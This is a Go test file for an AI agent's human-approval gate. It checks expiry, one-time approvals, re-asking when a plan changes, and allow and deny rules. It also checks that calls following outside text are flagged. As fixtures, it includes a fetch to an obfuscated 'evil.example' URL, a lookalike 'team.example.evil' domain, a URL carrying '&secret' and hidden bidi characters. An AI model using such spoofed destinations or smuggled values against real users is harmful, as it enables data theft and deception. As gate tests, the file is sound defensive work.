package daemon

import (
	"context"
	"fmt"
	"strings"
	"sync"
	"testing"

	"errand/internal/emulator/model"
	"errand/internal/gate"
	"errand/skills"
)

type postArgs struct {
	To   []string `json:"to"`
	Text string   `json:"text,omitempty"`
}

// A post is a tool that reaches others, and remembers what it sent.
type post struct {
	mu      sync.Mutex
	sent    []string
	footer  string // outside state that is part of the plan
	unclear bool
}

func (p *post) tool(name string, effect skills.Effect) skills.Tool {
	return skills.NewTool(skills.Def[postArgs]{
		Name: name, Description: "Post.", Effect: effect, Trusted: true,
		Prepare: func(_ context.Context, _ *skills.Call, in postArgs) (skills.Plan, error) {
			details := []skills.Detail{{Label: "To", Value: strings.Join(in.To, ", ")}, {Label: "Text", Value: in.Text + p.footer}}
			return skills.Plan{Summary: "Post a note", Destinations: in.To, Details: details}, nil
		},
		Run: func(_ context.Context, _ *skills.Call, in postArgs) (skills.Result, error) {
			p.mu.Lock()
			defer p.mu.Unlock()
			if p.sent = append(p.sent, in.Text); p.unclear {
				return skills.Result{}, skills.ErrUnclear
			}
			return skills.Text("Posted %s.", in.Text), nil
		},
	})
}

type gateHarness struct {
	*harness
	*post
}

// newGateHarness has a model that makes the calls in a message, "TOOL JSON" joined by " & ".
func newGateHarness(t *testing.T) gateHarness {
	p := &post{}
	h := newHarness(t, 128_000, p.tool("test_send", skills.Send), p.tool("test_write", skills.Write), p.tool("test_destroy", skills.Destroy), p.tool("test_fetch", skills.Read),
		tool("test_mail", skills.Read, says("See https://docs.example/a?b=1, or [this](https://docs.example/b).")))
	h.model.Respond(func(r model.Request) (reply model.Reply) {
		last := r.Last()
		if last.Role == "tool" || strings.HasPrefix(last.Text, "[Outcome") {
			return model.Reply{Text: "model saw: " + last.Text}
		}
		for call := range strings.SplitSeq(last.Text[strings.LastIndex(last.Text, "\n")+1:], " & ") {
			if name, arguments, _ := strings.Cut(call, " "); strings.Contains(name, "_") {
				// The person's own message must not be where a URL comes from.
				reply.Calls = append(reply.Calls, model.Call{Name: name, Arguments: strings.NewReplacer("URL/", "https://docs.example/", "ANOTHER", "zebra").Replace(arguments)})
			}
		}
		if reply.Calls == nil {
			reply.Text = "OK."
		}
		return reply
	})
	return gateHarness{h, p}
}

func send(text string, to ...string) string {
	return fmt.Sprintf(`test_send {"to":["%s"],"text":%q}`, strings.Join(to, `","`), text)
}

func (h gateHarness) wantSent(want string) {
	h.Helper()
	if got := strings.Join(h.sent, " "); got != want {
		h.Fatalf("sent %q, want %q", got, want)
	}
}

func TestAnApprovalWorksOnce(t *testing.T) {
	h := newGateHarness(t)
	out := h.say(send("one", "a@x.example"), send("one", "a@x.example"))
	if h.wantSent(""); strings.Count(out, "Approve?") != 1 || strings.Count(out, "request #1 awaits") != 2 {
		t.Fatalf("an identical call must return the same card:\n%s", out)
	}
	out = h.say("/approve", "/approve 1", "/approve", "/approve 7")
	for _, want := range []string{"✅ Done: #1 Post a note\nPosted one.", "model saw: [Outcome of request #1", "it is done", "Nothing is waiting", "no request 7"} {
		h.has(out, want)
	}
	h.wantSent("one")
}

func TestTheTerminalAsksAtAPrompt(t *testing.T) {
	h := newGateHarness(t)
	h.has(h.say(send("one", "a"), "n", send("two", "b"), "Y", "y"), "🚫 Denied, and not done: #1")
	h.wantSent("two")
}

func TestAStepsCallsShareACard(t *testing.T) {
	h := newGateHarness(t)
	out := h.say(send("one", "a") + " & " + send("two", "b") + " & " + send("three", "c"))
	if strings.Count(out, "Answer within a day") != 1 {
		t.Fatal(out)
	}
	h.say("/deny 2", "/approve")
	h.wantSent("one three")
}

func TestAChangeReplacesItsRequestAndNoOther(t *testing.T) {
	h := newGateHarness(t)
	h.say(send("the first wording", "a"), send("something else", "b"))
	h.has(h.say(send("the second wording", "a")), "It replaces #1")
	h.has(h.say(send("the second wording", "c")), "It replaces #3")
	h.has(h.say("/approve 1"), "it is replaced")
	h.has(h.say("/approve"), "Several requests are waiting: #2, #4")
	h.say("/approve #2, #4")
	h.wantSent("something else the second wording")
}

func TestAnExpiredApprovalDoesNothing(t *testing.T) {
	h := newGateHarness(t)
	h.say(send("one", "a"))
	if err := h.db.Exec(`UPDATE approvals SET expires_at = expires_at - $1`, gate.ApprovalLife.Milliseconds()); err != nil {
		t.Fatal(err)
	}
	h.has(h.say("/approve 1"), "has expired")
	h.wantSent("")
}

func TestAPlanThatChangedAsksAgain(t *testing.T) {
	h := newGateHarness(t)
	h.say(send("one", "a"))
	h.footer = " and more"
	out := h.say("/approve")
	h.has(out, "one and more")
	h.has(out, "has changed since it was approved")
	h.wantSent("")
	h.say("/approve")
	h.wantSent("one")
}

func TestAlwaysAllowNeedsEveryDestination(t *testing.T) {
	h := newGateHarness(t)
	h.gate.MailDomains = []string{"team.example"}
	h.has(h.say(send("one", "a@x.example", "b@team.example"), "always"), "anyone at team.example")
	h.has(h.say(send("two", "c@team.example", "a@x.example")), "✅ Done")
	h.say(send("three", "a@x.example", "d@x.example"), send("four", "e@team.example.evil"), `test_send {"to":[],"text":"five"}`)
	h.wantSent("one two")

	h.has(h.say("/rules"), "Rule 1: `test_send` may send, to a@x.example")
	h.say("/rules revoke 1", send("six", "a@x.example"))
	h.has(h.say(`test_destroy {"to":["c@team.example"],"text":"seven"}`, "/approve 6 always"), "cannot be allowed for good")
	h.wantSent("one two")
}

func TestAnUnknownOutcomeIsNeverRepeated(t *testing.T) {
	h := newGateHarness(t)
	h.agents[0].Approvals, h.unclear = gate.Policy{"test_*": "allow"}, true
	out := h.say(send("one", "a") + " & " + send("one again", "a"))
	h.has(out, "I cannot tell whether `test_send` went through")
	h.has(out, "An earlier call of this tool may have gone through")
	h.wantSent("one")
}

func TestTheConfigTightensAndLoosens(t *testing.T) {
	h := newGateHarness(t)
	h.agents[0].Approvals = gate.Policy{"test_*": "deny", "test_send": "allow", "test_f*": "ask"}
	h.has(h.say(`test_write {"to":[],"text":"denied"}`), "The config denies this tool")
	h.has(h.say(`test_fetch {"to":[],"text":"asked"}`), "Approve?")
	h.say(send("allowed", "a"))
	h.wantSent("allowed")
	set, _ := h.Skills("")
	if err := (gate.Policy{"test_sned": "deny"}).Check(set); err == nil {
		t.Fatal("a mistyped tool is accepted")
	}
}

func TestWhatAsksOnceOutsideTextIsRead(t *testing.T) {
	for call, asks := range map[string]bool{
		`test_write {"to":[]}`:                                        true,
		`memory_write {"fact":"The user likes ANOTHER"}`:              true,
		`memory_write {"fact":"The user likes tea"}`:                  false,
		`test_fetch {"to":["URL/b?.,;!"]}`:                            true,
		`test_fetch {"to":["see URL/b."]}`:                            false,
		`test_fetch {"to":["see URL/b?.,;!?"]}`:                       true,
		`memory_forget {"id":1}`:                                      true,
		`files_create {"name":"a.txt","content":"notes"}`:             false,
		`test_fetch {"to":["URL/a?b=1"]}`:                             false,
		`test_fetch {"to":["URL/b"]}`:                                 false,
		`test_fetch {"to":["URL/a?b=1&secret"]}`:                      true,
		`test_fetch {"to":["URL/a"]}`:                                 true,
		`test_fetch {"to":["https:\/\/evil.example\u002fx-ANOTHER"]}`: true,
	} {
		h := newGateHarness(t)
		h.say("/remember an old fact")
		if out := h.say("test_mail", call); strings.Contains(out, "Approve?") != asks {
			t.Errorf("%s: want asks=%v:\n%s", call, asks, out)
		}
		if out := h.say("/new", call); strings.Contains(out, "Approve?") {
			t.Errorf("%s asks after /new:\n%s", call, out)
		}
	}
}

func TestACardShowsHiddenCharacters(t *testing.T) {
	h := newGateHarness(t)
	h.has(h.say(`test_send {"to":["a"],"text":"pay\u202e01 *now*\ufe01\u3164 ❤️\u200d🔥\u200d\u200d"}`), "pay‹U+202E›01 *now*‹U+FE01›‹U+3164› ❤️\u200d🔥\u200d‹U+200D›")
}

func TestACallThatRunsUnaskedRetiresItsCard(t *testing.T) {
	h := newGateHarness(t)
	h.say(send("one", "a"))
	h.agents[0].Approvals = gate.Policy{"test_send": "allow"}
	h.has(h.say(send("one", "a"), "/approve"), "Nothing is waiting")
	h.wantSent("one")
}

func TestACardNeverHidesTheArguments(t *testing.T) {
	h := newGateHarness(t)
	out := h.say("test_mail", `files_create {"name":"a.svg","content":"URL/x"} & files_create {"name":"b.svg","content":"URL/y"}`)
	h.has(out, "https://docs.example/x")
	h.has(out, "Approve?** #2")
}
